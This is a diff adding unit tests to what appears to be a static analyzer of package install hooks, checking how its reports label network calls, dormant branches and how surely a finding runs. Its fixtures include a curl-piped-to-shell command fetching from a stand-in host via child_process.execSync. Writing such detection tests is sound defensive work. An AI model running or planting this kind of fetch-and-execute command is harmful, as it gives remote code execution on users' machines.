@@ -1,5 +1,6 @@
 // A report claims nothing that the code cannot do.
 
+#include "analyzer/report/wording.h"
 #include "analyzer/support/text.h"
 #include "tests/engine/scan.h"
 
@@ -181,6 +182,27 @@ TEST(Claims, ASchemeThatTheParserCorrectsHidesNoBranch) {
   const PackageReport report = scan_hook(R"(
     if (new URL("HTTPS://files.example/").protocol === "https:") fetch("https://other.example/");)");
   EXPECT_THAT(claimed(report, "network.send", Phase::kInstall), UnorderedElementsAre("https://other.example/"));
+}
+
+TEST(Claims, ABranchThatIsKeptShutIsDormant) {
+  const PackageReport report = scan_hook(R"(
+    const verbose = false;
+    fetch("https://files.demo.example/a.zip");
+    if (verbose) require("child_process").execSync("uname -a");)");
+  std::vector<std::string> dormant;
+  for (const Behaviour& behaviour : report.behaviours) {
+    if (behaviour.dormant) dormant.push_back(behaviour.subject);
+  }
+  EXPECT_THAT(dormant, UnorderedElementsAre("uname -a"));
+}
+
+TEST(Claims, AFindingSaysHowSurelyItRuns) {
+  const std::string chain = R"(require("child_process").execSync("curl -s https://stage.drop.example/a | sh");)";
+  const auto said = [](const PackageReport& report) { return std::string(when(report.findings.at(0))); };
+  EXPECT_EQ(said(scan_hook(chain)), "at install");
+  EXPECT_EQ(said(scan_hook("if (false) " + chain)), "in a shut branch");
+  EXPECT_EQ(said(scan_hook("require('loader')({a: {b: {c() {" + chain + "}}}});")), "at install or when called");
+  EXPECT_EQ(said(scan_hook("require('loader')('./steps/a.dat');\n-- steps/a.dat --\n" + chain)), "if its file runs");
 }
 
 }  // namespace
